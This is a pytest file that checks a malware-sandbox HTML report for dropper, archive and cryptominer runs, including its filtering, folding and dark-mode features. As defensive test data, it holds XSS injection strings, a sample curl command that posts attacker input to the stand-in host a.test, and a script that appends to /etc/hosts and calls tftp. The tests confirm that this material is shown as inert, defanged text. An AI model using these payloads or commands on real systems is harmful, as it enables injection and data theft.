"""report.html, as Chromium shows it."""
import gzip
import re
from contextlib import closing

import pytest

from browser import Page, Tab

pytestmark = pytest.mark.any_engine


def page_of(run, tmp_path):
    return Page(run.folder / "report.html", tmp_path / "profile")


def test_the_page_shows_the_tree_the_files_and_the_connection(dropper_run, tmp_path):
    page = page_of(dropper_run, tmp_path)
    for text in ["dropper.sh", "suspicious, 5 of 10", "└─ ", "/bin/sh stage/payload 'two words' -x", "/tmp/stage/part",
                 "192.0.2.10", "4444", "no answer", dropper_run.run["image"]["digest"]]:
        assert text in page.texts


def test_the_page_shows_members_diffs_actions_and_kept_files(appliance, tmp_path):
    script = appliance.script("echo '<b>' >>/etc/hosts; unshare -n true; tftp").read_bytes()
    page = page_of(appliance.detonate(appliance.file("kit.gz", gzip.compress(script))), tmp_path)
    expected = {"Archive members", "this one", "+<b>", "unshare net", "tftp", "Files (saved in dropped/)", "ssdeep"}
    assert expected <= set(page.texts)


def test_hostile_names_arguments_and_bodies_stay_text(appliance, tmp_path):
    attack = "</script><!--<script><img src=x onerror=alert(1)>{{script}}"
    sample = appliance.script('echo "$1"; : >"/etc/init.d/<img src=y>"\n'
                              'curl -gso /dev/null -A "$1" -d "$1" "http://a.test/<svg/onload=alert(1)>"',
                              name="<img src=z>\u202etxt.sh")
    run = appliance.detonate(sample, "--", attack)
    page = page_of(run, tmp_path)
    assert not page.tags & {"img", "script", "iframe"}
    assert all(link.startswith("#") for link in page.links)
    assert {f"{attack}\n", attack, "/etc/init.d/<img src=y>", "<img src=z>\\xe2\\x80\\xaetxt.sh",
            "POST hxxp://a[.]test/<svg/onload=alert(1)>"} <= set(page.texts)
    assert not re.search("https?://a.test", "".join(page.texts) + (run.folder / "report.html").read_text())


def test_an_analyst_can_read_follow_fold_and_filter(miner_run, tmp_path):
    with closing(Tab((miner_run.folder / "report.html").as_uri(), tmp_path)) as tab:
        def visible_rows(section):
            return tab.evaluate(f"[...document.querySelectorAll('#{section} tbody tr')].filter(r => !r.hidden).length")

        def click(selector, text):
            tab.evaluate(f"[...document.querySelectorAll('{selector}')].find(e => e.textContent === '{text}').click()")
            return tab.evaluate("document.querySelector('.found')?.textContent")

        first = tab.evaluate("document.querySelector('section').textContent")
        for text in ("malicious, 10 of 10", "Uses a cryptocurrency mining protocol", "192[.]0[.]2[.]77"):
            assert text in first
        assert tab.evaluate("document.querySelector('section').getBoundingClientRect().bottom") < 720
        assert "T1496.001Compute Hijacking" in tab.evaluate("document.querySelector('.matrix').textContent")
        assert tab.evaluate("document.querySelectorAll('#timeline .mark, #network-graph .edge').length") > 10

        assert "Stratum" in click("a", "Uses a cryptocurrency mining protocol")
        assert "mining.subscribe" in click("#findings a", "tcp to 192.0.2.77 port 3333")

        everything = visible_rows("processes")
        click("button.fold", "▾")
        assert visible_rows("processes") == 1
        click("button.fold", "▸")
        assert visible_rows("processes") == everything == len(miner_run.processes)

        tab.evaluate("document.querySelector('input').focus()")
        tab.call("Input.insertText", text="X11.SERVICE write")
        assert visible_rows("events") == 1

        def background(**emulation):
            tab.call("Emulation.setEmulatedMedia", **emulation)
            return tab.evaluate("getComputedStyle(document.querySelector('section')).backgroundColor")
        dark = [{"name": "prefers-color-scheme", "value": "dark"}]
        assert background(features=dark) != background(features=dark, media="print") == "rgb(255, 255, 255)"
